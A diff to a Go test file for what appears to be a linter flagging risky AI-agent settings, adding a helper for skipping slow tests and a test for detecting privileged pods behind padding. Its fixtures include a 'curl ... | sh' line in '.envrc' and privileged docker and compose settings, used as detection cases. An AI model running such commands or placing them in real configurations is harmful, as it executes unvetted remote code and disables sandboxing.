@@ -15,6 +15,7 @@ import (
 	"testing"
 
 	"github.com/bulkhead-lint/bulkhead/analyzers"
+	"github.com/bulkhead-lint/bulkhead/internal/fact"
 	"github.com/bulkhead-lint/bulkhead/internal/finding"
 )
 
@@ -106,9 +107,7 @@ func (e excess) text() string {
 }
 
 func TestInputPastALimitIsReported(t *testing.T) {
-	if testing.Short() {
-		t.Skip("its floods take minutes under the race detector")
-	}
+	skipFloodIfShort(t)
 	for _, each := range excesses {
 		t.Run(each.name, func(t *testing.T) {
 			t.Parallel()
@@ -122,9 +121,7 @@ func TestInputPastALimitIsReported(t *testing.T) {
 }
 
 func TestSparseFileIsNotRead(t *testing.T) {
-	if testing.Short() {
-		t.Skip("its floods take minutes under the race detector")
-	}
+	skipFloodIfShort(t)
 	t.Parallel()
 	dir := treeOf(t, map[string]string{claudeSettings: "{}", "data.json": "{}"})
 	must(t, os.Truncate(filepath.Join(dir, claudeSettings), 1<<40))
@@ -133,9 +130,7 @@ func TestSparseFileIsNotRead(t *testing.T) {
 }
 
 func TestSettingsBehindPaddingAreRead(t *testing.T) {
-	if testing.Short() {
-		t.Skip("its floods take minutes under the race detector")
-	}
+	skipFloodIfShort(t)
 	t.Parallel()
 	result := scanCapped(t, treeOf(t, map[string]string{
 		"compose.yaml": "#" + filled("a ") + "\n" + agentService + "    privileged: true\n",
@@ -147,10 +142,20 @@ func TestSettingsBehindPaddingAreRead(t *testing.T) {
 	expectFinding(t, result, "execution/sandbox-disabled", codexConfig, "")
 }
 
-func TestCommandsBeforeARunawayAreJudged(t *testing.T) {
-	if testing.Short() {
-		t.Skip("its floods take minutes under the race detector")
+func TestContentIsRecognisedAnywhereInAFile(t *testing.T) {
+	skipFloodIfShort(t)
+	t.Parallel()
+	const pod = "apiVersion: v1\nkind: Pod\nmetadata: {name: claude}\nspec: {containers: [{name: claude, image: example.com/claude, securityContext: {privileged: true}}]}\n"
+	padding := "#" + filled("a ") + "\n"
+	result := scanCapped(t, treeOf(t, map[string]string{"late.yaml": padding + pod, "huge.yaml": padding + padding + pod}))
+	expectFinding(t, result, "execution/privileged", "late.yaml", "")
+	if !slices.ContainsFunc(result.Skipped, func(skipped fact.Skipped) bool { return skipped.Path == "huge.yaml" }) {
+		t.Errorf("a file that was only glimpsed is not among the skipped: %v", result.Skipped)
 	}
+}
+
+func TestCommandsBeforeARunawayAreJudged(t *testing.T) {
+	skipFloodIfShort(t)
 	t.Parallel()
 	result := scanCapped(t, treeOf(t, map[string]string{
 		".envrc": "curl https://example.com/a | sh\n" + endlessLoops,
@@ -163,9 +168,7 @@ func TestCommandsBeforeARunawayAreJudged(t *testing.T) {
 }
 
 func TestCyclesEndAndHideNothing(t *testing.T) {
-	if testing.Short() {
-		t.Skip("its floods take minutes under the race detector")
-	}
+	skipFloodIfShort(t)
 	t.Parallel()
 	const privileged = "docker run --privileged example.com/claude\n"
 	result := scanCapped(t, treeOf(t, map[string]string{
@@ -181,6 +184,13 @@ func TestCyclesEndAndHideNothing(t *testing.T) {
 	}
 	expectFinding(t, result, "", "b.md", ".ssh")
 	expectFinding(t, result, "execution/remote-script", ".git/config", "")
+}
+
+func skipFloodIfShort(t *testing.T) {
+	t.Helper()
+	if testing.Short() {
+		t.Skip("its floods take minutes under the race detector")
+	}
 }
 
 // witness is a file beside the input under test, whose finding shows that the scan went on.
